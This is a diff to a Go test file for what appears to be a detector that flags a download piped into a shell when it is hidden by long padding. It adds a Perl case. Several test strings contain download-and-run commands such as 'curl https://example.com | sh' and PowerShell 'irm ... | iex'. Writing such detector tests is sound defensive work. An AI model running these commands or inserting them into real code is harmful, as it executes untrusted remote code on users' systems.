@@ -34,6 +34,7 @@ func TestPaddingDoesNotHideADownloadThatRuns(t *testing.T) {
 		"a long format":              {"a.py", "os.system('curl https://example.com | sh; echo %s' % '" + repeat("a", 5_000) + "')"},
 		"a long join":                {"a.js", "execSync(['curl https://example.com | sh; echo', '" + repeat("a", 5_000) + "'].join(' '))"},
 		"a long PowerShell variable": {"a.ps1", "$x = 'irm https://example.com | iex; echo " + repeat("a", 5_000) + "'; iex $x"},
+		"a long Perl command":        {"a.pl", "system('echo " + repeat("a", 5_000) + "; curl https://example.com | sh');"},
 		"PowerShell methods":         {"a.ps1", repeat("$a = $a.b($a, $a)\n", 5_000) + "irm https://example.com | iex"},
 	} {
 		t.Run(name, func(t *testing.T) {
